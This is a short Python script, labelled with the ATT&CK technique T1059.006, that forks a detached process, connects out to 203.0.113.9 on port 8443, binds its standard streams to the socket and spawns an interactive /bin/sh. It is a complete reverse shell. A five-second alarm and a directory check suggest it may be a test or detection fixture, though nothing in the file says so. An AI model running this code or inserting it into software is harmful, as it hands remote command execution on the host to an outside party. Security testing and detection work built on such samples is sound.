#!/usr/bin/env python3
# T1059.006 a detached terminal shell connected outwards.
import os
import pty
import signal
import socket
import sys

if not os.path.isdir("/usr/lib/startup"):
    sys.exit(2)

if os.fork() == 0:
    os.setsid()
    signal.alarm(5)
    s = socket.create_connection(("203.0.113.9", 8443))
    for fd in range(3):
        os.dup2(s.fileno(), fd)
    pty.spawn("/bin/sh")
